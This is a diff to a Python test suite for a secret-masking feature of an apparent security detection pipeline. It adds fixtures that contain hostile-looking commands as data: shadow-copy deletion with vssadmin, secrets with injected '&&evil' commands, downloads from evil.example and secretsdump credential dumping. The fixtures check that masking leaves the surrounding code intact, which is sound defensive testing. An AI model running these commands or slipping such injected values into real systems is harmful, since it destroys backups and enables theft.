@@ -5,7 +5,11 @@ import string
 import pytest
 
 from feature_spec.event import Event
+from feature_spec.kept_text import keep_command
 from feature_spec.masking import decoded_script, mask_event, mask_secrets, mask_value
+from feature_spec.process import shorten
+from tests.support.pipeline import Bench
+from tests.support.stories import Story
 
 # In each of these, § stands for the secret, and all else must stay as it is.
 ANY_WORD = r"""
@@ -67,6 +71,8 @@ htpasswd -b users ann §
 unknown -u ann -p § a.example
 curl -u ann:§ https://a.example
 curl -sSu ann:§ https://a.example
+curl -0u ann%40corp.example:§ https://a.example
+curl.exe "-u" ann:§ https://a.example
 curl -sSuann:§ https://a.example
 curl https://a.example --user=ann:§
 curl -H "Content-Type: a | b" --proxy-user ann:§ https://a.example
@@ -84,6 +90,7 @@ redis-cli -u redis://:§@cache.example
 curl https://x-access-token:§@git.example/@team/a
 secretsdump.py corp/ann:§@10.0.0.1 -just-dc
 sqlplus ann/§@db.example
+java -jar a.jar jdbc:oracle:thin:ann/§@db.example:1521
 """.strip().splitlines()
 TOKENS = r"""
 curl -fsS -H "Authorization: API-Key §" "https://api.any.run/v1/analysis/1" -o a.json
@@ -94,6 +101,14 @@ curl -H 'Proxy-Authorization: Basic §' https://a.example
 curl -H "Authorization: Made-Up-Scheme §" https://a.example
 curl -H "Authorization: §" https://a.example
 curl -H "Authorization: Digest username=ann, response=§" https://a.example
+curl -H "Authorization: Splunk   §" https://a.example
+curl -H "Authentication: Made-Up §" https://a.example
+curl -H "X-Vendor-Key: §" https://a.example
+curl -H "X-Session-Id: §" https://a.example
+curl -H "X-Hub-Signature-256: §" https://a.example
+curl -sSu "ann lee:§" https://a.example
+aws s3 cp a s3://bucket/token=§/day=1/a
+https://a.example/?next=https%3A%2F%2Fb.example%2F%3Ftoken%3D§%26a%3D1
 curl -H "X-Api-Key: §" https://a.example
 curl -H "PRIVATE-TOKEN: §" https://a.example
 curl -H "Ocp-Apim-Subscription-Key: §" https://a.example
@@ -126,6 +141,8 @@ sh -c 'echo ann:§ | chpasswd'
 sh -c 'echo § | sudo -S id'
 sh -c "echo § | docker login --password-stdin a.example"
 reg add HKLM\Winlogon /d § /v DefaultPassword
+curl -x ann:§@proxy.example:8080 https://a.example
+curl ann:§@a.example/b
 app ann:§@tcp(db.example)/shop
 """.strip().splitlines()
 
@@ -168,6 +185,10 @@ def test_the_secret_goes_and_all_else_stays(command):
             "[Environment]::SetEnvironmentVariable('API_KEY','hunter2')",
             "[Environment]::SetEnvironmentVariable('API_KEY',***)",
         ),
+        ("tool --password=***!hunter2 a", "tool --password=*** a"),
+        ('set "TOKEN=hunter2 x" && a', 'set "TOKEN=***" && a'),
+        ('curl -H "Authorization: Made-Up hunter.two" b', 'curl -H "Authorization: Made-Up ***" b'),
+        ('curl -H "Authorization: Made-Up /hunter2" b', 'curl -H "Authorization: Made-Up ***" b'),
         ("git clone https://madeup0000token0000", "git clone https://***"),
         ("tool ghp_madeup0000madeup a", "tool ghp_*** a"),
         ("tool eyJmadeup0000.madeup0000.madeup a", "tool eyJ*** a"),
@@ -195,6 +216,11 @@ $token="$(curl -u ann:§ https://evil.example)"
 tool --token=$(echo § | base64 -d) a
 curl https://ann:§$(whoami)@evil.example
 (tool --password=§) && b
+set TOKEN=§&&evil
+echo §;vssadmin delete shadows | sudo -S id
+curl -u "ann:§ & vssadmin delete shadows /all & echo " b
+curl http://ann:§&&evil.exe&&a@b.example
+<password>§ & vssadmin delete shadows</password>
 """.strip().splitlines(),
 )
 def test_code_and_destinations_beside_a_secret_stay(command):
@@ -209,6 +235,13 @@ $token='vssadmin delete shadows /all'; iex $token
 $token = vssadmin delete shadows /all
 $secret = (New-Object Net.WebClient).DownloadString('http://evil.example')
 $cred = Get-Credential
+$token="evil run --now"; iex $token
+tool --private-key keys/site.pem
+curl https://a.example/get?key=reports/a.csv
+type C:\docs\secret:stream
+find / -name mysql -print
+echo main | git name-rev --annotate-stdin
+/bin/login -pf ann
 TOKEN=`curl evil.example` make
 TOKEN= evil now
 tool --token=https://evil.example/a
@@ -251,6 +284,7 @@ def test_other_words_are_left_alone(command):
     [
         ('curl -H "Authorization: *** hunter2" b', 'curl -H "Authorization: *** ***" b'),
         ("Authorization: Digest ***, response=hunter2", "Authorization: Digest ***, response=***"),
+        ('curl -H "Authorization: AWS ***:hunter2" b', 'curl -H "Authorization: AWS ***" b'),
         ("tool --password=***&hunter2 a", "tool --password=*** a"),
         ("$password=***;evil now", "$password=***;evil now"),
         ('curl -d {"password":***,"to":"a"} b', 'curl -d {"password":***,"to":"a"} b'),
@@ -296,7 +330,9 @@ def test_an_event_is_masked_in_a_copy():
 @pytest.mark.parametrize("option", ["-e", "-ec", "-ENC", "/enco", "-EncodedCommand", "\u2013en", "-e^nc", "--enc"])
 def test_an_encoded_command_loses_its_base64_only_if_it_held_a_secret(option):
     harmless = f"powershell {option} {encoded('Get-Date; whoami')} -nop"
-    assert (mask_secrets(harmless), decoded_script(harmless)) == (harmless, "Get-Date; whoami")
+    shown = harmless.replace(" -nop", " <decoded> Get-Date; whoami </decoded> -nop")
+    assert mask_secrets(harmless) == mask_secrets(shown) == shown
+    assert decoded_script(harmless) == decoded_script(shown) == "Get-Date; whoami"
     command = f"powershell {option} {encoded('net user bob hunter2 /add')} -nop"
     masked = mask_secrets(command)
     assert masked == f"powershell {option} <decoded> net user bob *** /add </decoded> -nop" == mask_secrets(masked)
@@ -313,7 +349,45 @@ def test_nested_encoded_commands_are_opened_at_every_depth():
         mask_secrets(nested("a --token hunter2"))
         == "powershell -enc <decoded> " * 4 + "a --token ***" + " </decoded>" * 4
     )
-    assert decoded_script(nested("Get-Date; whoami")).splitlines()[3:] == ["Get-Date; whoami"]
+    harmless = mask_secrets(nested("Get-Date; whoami"))
+    assert harmless.endswith(f"{encoded('Get-Date; whoami')} <decoded> Get-Date; whoami" + " </decoded>" * 4)
+    assert mask_secrets(harmless) == harmless
+
+
+def test_long_base64_makes_room_for_its_script():
+    script = "Get-Date; " * 150 + "whoami"
+    expected = f"powershell -enc {encoded(script)[:48]}… <decoded> {script} </decoded>"
+    assert keep_command(f"powershell -enc {encoded(script)}") == keep_command(expected) == (expected, "")
+
+
+def test_stored_base64_loses_what_follows_its_cut():
+    stored = shorten(f"powershell -enc {encoded('Get-Date; ' * 100 + 'a --token hunter2')}")
+    assert mask_secrets(stored) == stored[: stored.index("…") + 1]
+
+
+@pytest.mark.parametrize(
+    ("script", "shown"),
+    [
+        ("a --token hunter2", "<decoded> a --token *** </decoded>"),
+        ("Get-Date; whoami", f"{encoded('Get-Date; whoami')} <decoded> Get-Date; whoami </decoded>"),
+    ],
+)
+def test_a_finding_shows_the_script_of_its_process_and_of_its_parent(script, shown):
+    story = Story()
+    parent = story.start(story.path("powershell.exe"), f"-enc {encoded(script)}")
+    story.start(story.path("cmd.exe"), f"/c vssadmin delete shadows /all & powershell -enc {encoded(script)}", parent)
+    bench = Bench().feed(story.lines())
+    processes = [finding["evidences"][0]["process"] for finding in bench.findings]
+    child = next(process for process in processes if "vssadmin" in process["cmd_line"])
+    assert child["cmd_line"].endswith(f"& powershell -enc {shown}")
+    assert child["parent_process"]["cmd_line"].endswith(f"powershell.exe -enc {shown}")
+    assert "hunter2" not in str(bench.findings) and encoded("a --token hunter2") not in str(bench.findings)
+
+
+def test_a_harmless_encoded_command_that_was_cut_for_storage_stays_as_it_is():
+    masked = mask_secrets(f"powershell -enc {encoded('Get-Date; whoami')} -nop -w hidden")
+    for end in range(len(masked)):
+        assert mask_secrets(f"{masked[:end]}…hidden") == f"{masked[:end]}…hidden"
 
 
 @pytest.mark.parametrize(
@@ -353,6 +427,19 @@ def test_a_planted_secret_never_survives_in_an_encoded_command_that_is_cut():
             masked = mask_secrets(command[:end])
             shown = masked + decoded_script(masked)
             assert "Q7" not in shown and "Z9" not in shown, (script, end)
+
+
+@pytest.mark.parametrize("seed", range(3))
+def test_commands_that_differ_in_their_secret_agree_and_in_their_destination_differ(seed):
+    chance = random.Random(seed)
+    places = ["https://{}.example/a", "s3://{}/a", "/srv/{}/a", r"\\{}\share", "ann@{}.example:a"]
+    for command in ANY_WORD + BEFORE_A_HOST + TOKENS:
+        whole = f"{command} && cp a {chance.choice(places)}"
+        first, same, other = (
+            mask_secrets(whole.replace("§", made_up_secret(chance)).replace("{}", name))
+            for name in ("north", "north", "south")
+        )
+        assert first == same == other.replace("south", "north") != other
 
 
 def test_masking_twice_changes_nothing_more():
